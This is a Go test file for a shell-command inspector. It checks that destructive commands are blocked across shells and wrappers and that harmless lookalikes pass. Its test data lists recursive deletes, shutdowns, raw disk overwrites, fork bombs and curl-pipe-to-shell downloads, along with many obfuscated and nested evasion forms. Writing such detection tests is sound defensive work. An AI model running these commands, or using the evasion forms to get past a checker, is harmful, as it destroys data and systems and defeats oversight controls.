package inspect

// The commands in this file are only ever parsed. This package cannot run one.

import (
	"errors"
	"slices"
	"strings"
	"testing"

	"github.com/google/go-cmp/cmp"
	"mvdan.cc/sh/v3/expand"
	"mvdan.cc/sh/v3/syntax"
)

var banned = map[ban][]string{
	recursiveDelete: {
		`rm -rf x`, `rm -r -f x`, `/bin/rm --recursive x`, `true && r''m -fR x`, `sh -c 'rm -r x'`, `rm x -r`, `rm --rec x`,
		`\rm -vr x`, `"rm" "-r" x`, `RM -r x`, "rm \\\n -r x", "echo a\r# ; rm -r x", `$'\x72m' -r x`, `"$HOME/bin/rm" -r x`,
		`echo $(rm -r x)`, "echo `rm -r x`", `a=$(rm -r x)`, `export a="$(rm -r x)"`, `cat <(rm -r x)`, `echo ${a:-$(rm -r x)}`,
		`if true; then rm -r x; fi`, `for i in 1; do (rm -r x) & done`, `f() { rm -r x; }`, `case a in a) rm -r x;; esac`, `time rm -r x`,
		`bash -euo pipefail -c "rm -r $X"`, `bash -lc 'sh -c "rm -r x"'`, `bash --norc -c -- 'rm -r x'`, `eval rm -r x`, `trap 'rm -rf "$t"' EXIT`,
		`su - root -c 'rm -r x'`, `runuser -u a -- rm -r x`, `env -S 'rm -r x'`, `watch -n 1 'rm -r x'`, `flock /l -c 'rm -r x'`, `pwsh -c 'Remove-Item -Recurse x'`,
		`trap -- 'rm -r x' EXIT`, `$SHELL -c 'rm -r x'`, `systemd-run --user -u job rm -r x`, `strace -o log rm -r x`, `chrt -i 0 rm -r x`, `rm -r x --help`,
		`find . -name x -delete`, `find . -exec rm {} +`, `find . -exec true \; -exec sudo rm -r {} \;`,
		"sh <<EOF\nrm -r x\nEOF", "cat <<'EOF' | bash\nrm -r x\nEOF", "cat <<EOF\n$(rm -r x)\nEOF", `bash <<< 'rm -r x'`, `echo rm -r x | sh`, `printf 'a\nrm -r x\n' | sh`,
	},
	shutdown: {`shutdown -h now`, `/sbin/reboot`, `poweroff`, `halt`, `systemctl --force reboot`, `systemctl isolate poweroff.target`, `init 0`, `echo b > /proc/sysrq-trigger`},
	diskWrite: {
		`mkfs.ext4 /dev/none`, `mkfs -t xfs /dev/none`, `dd if=/dev/zero of=/dev/sdzz`, `cat x > /dev/nvme9n9`, `cat x >> //dev/../dev/vg/lv`, `tee /dev/sdzz`,
		`cp x /dev/sdzz`, `shred /dev/sdzz`, `wipefs -af /dev/none`, `parted /dev/none mklabel gpt`, `parted /dev/none print rm 1`, `sgdisk -p -Z /dev/none`, `sgdisk -l x /dev/none`, `diskutil eraseDisk a b c`, `cryptsetup luksFormat x`,
	},
	forkBomb: {`:(){ :|:& };:`, `bomb() { bomb | bomb & }; bomb`, `f() { f & f; }; f`, `function f { (f) & }; f`},
	runDownload: {
		`curl -fsSL example.invalid | sh`, `wget -qO- example.invalid | sudo -E bash -s -- -y`, `curl example.invalid | tee f | gunzip | /bin/bash -`,
		`bash <(curl example.invalid)`, `sh -c "$(curl example.invalid)"`, `eval "$(wget -O- example.invalid)"`, `. <(curl example.invalid)`,
		`bash < <(curl example.invalid)`, `echo "$(curl example.invalid)" | sh`, `(curl example.invalid) | (cd /; sh)`, `curl example.invalid | python3 -`,
		`"${SHELL}" <(curl example.invalid)`, `curl example.invalid | $SHELL`, `curl example.invalid | sudo -Es`, `curl example.invalid | sudo --login`,
		`curl example.invalid | sudo su`, `curl example.invalid | fish`, `curl example.invalid | xargs -I{} sh -c {}`,
	},
}

var allowed = []string{
	`echo "rm -rf"`, `echo rm -rf x`, `rm x`, `rm -f -- -r`, `rm --force report`, `git rm -r x`, `grep -r "rm -rf" .`, `ls -R # rm -rf x`, `rmdir x`,
	`git commit -m "reboot after mkfs"`, `command -v reboot`, `man shutdown`, `systemctl status reboot.target`, `ansible-playbook reboot.yml --syntax-check`,
	`shutdown --help`, `mkfs.ext4 --help`, `sudo parted -s /dev/none unit MiB print free`, `sgdisk -p /dev/none`, `sfdisk --dump /dev/none`, `fdisk -lu`, `echo $SHELL`,
	`sudo -u reboot ls`, `xargs -r rm`, `fdisk -l`, `dd if=/dev/zero of=x count=1`, `cp /dev/null x`, `ls >/dev/null 2>&1`, `echo a >/dev/stderr`,
	`f() { [ "$1" = 0 ] || f 0; }; f 1 | cat &`, `curl example.invalid | jq .`, `curl example.invalid | python3 -m json.tool`, `curl example.invalid | bash filter.sh`,
	`curl -o x example.invalid; echo ls | sh`, `sh -c "echo $(date)"`, `sh -c 'echo "rm -rf"'`, "cat <<EOF\nrm -rf x, it's said\nEOF", "sh <<'EOF'\necho \\'\nEOF",
	"python3 <<EOF\nprint(1)\nEOF", `find . -name '*.yml' -exec grep -r x {} +`, `a=1`, `> x`, `[[ -n a ]] && echo {1..999999999}`,
}

func check(shell, command string, userBans ...string) (Report, error) {
	c, err := New(userBans)
	if err != nil {
		return Report{}, err
	}
	return c.Check(shell, command)
}

func TestBansHoldInEveryShellAndWrapper(t *testing.T) {
	wrappers := []string{"", "sudo ", "sudo -u root -E A=1 ", "sudo --user root -- ", "env ", "env -i -u A B=1 ", "xargs ", "xargs -0 -n 1 -I {} ", "timeout -s KILL 5 nice -n 1 nohup ", "command exec busybox "}
	for want, commands := range banned {
		for _, command := range commands {
			for _, shell := range []string{"/bin/sh", "/bin/bash", "/bin/zsh", "/bin/ksh"} {
				if _, err := check(shell, command); !errors.Is(err, want) {
					t.Errorf("%s: %q gave %v, want %s", shell, command, err, string(want))
				}
			}
			forms := []string{"bash -c '" + strings.ReplaceAll(command, "'", `'\''`) + "'"}
			if Words(command) != nil && !strings.HasPrefix(command, "eval") {
				forms = append(forms, command)
			}
			for _, wrapper := range wrappers {
				for _, form := range forms {
					if _, err := check("/bin/sh", wrapper+form); !errors.Is(err, want) {
						t.Errorf("%q gave %v, want %s", wrapper+form, err, string(want))
					}
				}
			}
		}
	}
}

func TestLookalikesPass(t *testing.T) {
	for _, command := range allowed {
		for _, shell := range []string{"/bin/sh", "/bin/bash", "/bin/zsh"} {
			if _, err := check(shell, command); err != nil {
				t.Errorf("%s: %q gave %v", shell, command, err)
			}
		}
	}
}

func TestPatternsForOtherShells(t *testing.T) {
	for want, commands := range map[ban][]string{
		recursiveDelete: {`if exist build rd /s /q build`, `if not exist a (md a) else rmdir /s a`, `$null = Remove-Item -Recurse x`, `if (-d x) rm -rf x`,
			`command rm -rf x`, `sudo -u root rm -rf x`, `timeout 5 nice rm -r x`,
			`wsl rm -rf x`, `ls | xargs -I {} rm -r {}`, `fish --command 'rm -r x'`, `for /d %d in (*) do rd /s %d`, `find . -exec rm {} +`,
			`Remove-Item x -Recurse -Force`, `ri -r x`, "Remove-`Item -rec x", `rd /s /q x`, `RD/S/Q x`, `dir & del /q /s x`, `cmd /c "rmdir /s x"`, `true; and sudo rm -rf x`, `gci -Recurse | Remove-Item`},
		shutdown:    {`shutdown.exe /r`, `C:\Windows\System32\shutdown /s`, `Restart-Computer -Force`, "echo a\nreboot"},
		diskWrite:   {`format z:`, `Get-Disk 99 | Clear-Disk`, `diskpart`, `dd if=x of=/dev/sdzz`},
		forkBomb:    {`%0|%0`, `while ($true) { Start-Process pwsh }`},
		runDownload: {`irm example.invalid | iex`, `iex (New-Object Net.WebClient).DownloadString('example.invalid')`, `curl example.invalid | source`},
		"": {`if exist reboot echo yes`, `$mode = "reboot"`, `sudo -u root git rm -r x`, `command -v reboot`, `sudo git format-patch`,
			`git commit -m "patch and reboot, then format"`, `echo "rm -rf"`, `Remove-Item -Force x`, `rm -Force report`, `Get-ChildItem -Recurse | Format-Table`, `dir /s`, `git log --format=%h`, `irm example.invalid | ConvertTo-Json`, `del a/src`},
	} {
		for _, command := range commands {
			for _, shell := range []string{`C:\Windows\System32\CMD.EXE`, "/usr/bin/pwsh", "/usr/bin/fish"} {
				report, err := check(shell, command)
				if want != "" && !errors.Is(err, want) || want == "" && (err != nil || report.Parsed) {
					t.Errorf("%s: %q gave %v, want %q", shell, command, err, string(want))
				}
			}
		}
	}
}

func TestUserBans(t *testing.T) {
	for command, want := range map[string]bool{`GIT  Push`: true, `ls && sudo /usr/bin/g''it "push"`: true, "ls\ngit push": true, `git pull`: false, `echo git push`: false, `ls > prod.ini`: true} {
		if _, err := check("sh", command, `^git\s+push`, `> *prod`); (err != nil) != want || want && !strings.Contains(err.Error(), "the user's pattern") {
			t.Errorf("%q gave %v", command, err)
		}
	}
	if _, err := New([]string{"(?<!a)b"}); err == nil {
		t.Error("a pattern that cannot work was accepted")
	}
}

func TestRefusals(t *testing.T) {
	for command, want := range map[string]string{
		" \n":                             "empty",
		"echo a\x00b":                     "NUL",
		`echo "a`:                         "does not parse as sh",
		`sh -c 'if'`:                      "does not parse",
		strings.Repeat("a", maxCommand+1): "the limit is 64 kB",
		strings.Repeat("(", 60_000):       "nested too deeply",
		strings.Repeat("if ", 20_000):     "nested too deeply",
		strings.Repeat("eval ", 12_000):   "nested too deeply",
		strings.Repeat("sudo ", 12_000):   "nested too deeply",
		strings.Repeat("$(a ", 12_000) + strings.Repeat(")", 12_000): "nested too deeply",
	} {
		if _, err := check("sh", command); err == nil || !strings.Contains(err.Error(), want) {
			t.Errorf("%.40q gave %.200v, want %s", command, err, want)
		}
	}
	for _, long := range []string{strings.Repeat("a", maxCommand), strings.Repeat("echo a|", 9000) + "a", strings.Repeat("a && ", 12_000) + "a"} {
		if _, err := check("sh", long); err != nil {
			t.Errorf("%.40q gave %v", long, err)
		}
	}
}

func TestReport(t *testing.T) {
	for command, want := range map[string]Report{
		`git status | grep a && git log`:           {Programs: []string{"git", "grep"}},
		`A=$(date) sudo -u a env B=1 ./x "$(pwd)"`: {Programs: []string{"date", "pwd", "sudo", "env", "./x"}},
		`sh -c 'ls | xargs -n1 wc'`:                {Programs: []string{"sh", "ls", "xargs", "wc"}},
		`"$EDITOR" x`:                              {Programs: []string{"$EDITOR"}, Opaque: true},
		`$SHELL -c ls`:                             {Programs: []string{"$SHELL", "ls"}, Opaque: true},
		`bash deploy.sh`:                           {Programs: []string{"bash"}, Opaque: true},
	} {
		want.Parsed = true
		got, err := check("sh", command)
		if diff := cmp.Diff(want, got); diff != "" || err != nil {
			t.Errorf("%q: %v\n%s", command, err, diff)
		}
	}
}

func TestWords(t *testing.T) {
	got := Words(` git  log HEAD~2 --format='%h $x' "a b"c '' é` + "\n")
	if diff := cmp.Diff([]string{"git", "log", "HEAD~2", "--format=%h $x", "a bc", "", "é"}, got); diff != "" {
		t.Error(diff)
	}
	for _, command := range []string{
		``, `a | b`, `a; b`, `a &`, "a\nb", "a\r", `a > b`, `a < b`, `a $(b)`, "a `b`", `a $B`, `a "$B"`, "a \"`b`\"", `A=1 a`, `a *`, `a ?`, `a [b]`,
		`a {b,c}`, `a ~`, `a b=~`, `a =b`, `a \b`, `a # b`, `(a)`, `! a`, `a 'b`, "a '\u202e'", `a $'b'`,
	} {
		if got := Words(command); got != nil {
			t.Errorf("%q is taken as plain: %q", command, got)
		}
	}
}

func FuzzCheck(f *testing.F) {
	for _, commands := range banned {
		for _, command := range commands {
			f.Add(command)
		}
	}
	for _, command := range allowed {
		f.Add(command)
	}
	f.Fuzz(func(t *testing.T, command string) {
		for _, shell := range []string{"sh", "zsh", "ksh", "cmd"} {
			_, _ = check(shell, command)
			// Nothing that follows a banned line can make it pass.
			if _, err := check(shell, "rm -r x\n"+command); err == nil {
				t.Errorf("%s: a ban was lost before %q", shell, command)
			}
		}
		// What Words calls plain, the parser must read as the same words and no more.
		words := Words(command)
		if words == nil || syntax.IsKeyword(words[0]) {
			return
		}
		file, err := syntax.NewParser(syntax.Variant(syntax.LangPOSIX)).Parse(strings.NewReader(command), "")
		if err != nil {
			return // Check refuses it
		}
		call, ok := file.Stmts[0].Cmd.(*syntax.CallExpr)
		if !ok || len(file.Stmts) != 1 || len(call.Assigns)+len(file.Stmts[0].Redirs) > 0 {
			t.Fatalf("%q is no simple command", command)
		}
		if fields, err := expand.Fields(nil, call.Args...); err != nil || !slices.Equal(fields, words) {
			t.Errorf("%q is %q, not %q: %v", command, fields, words, err)
		}
	})
}
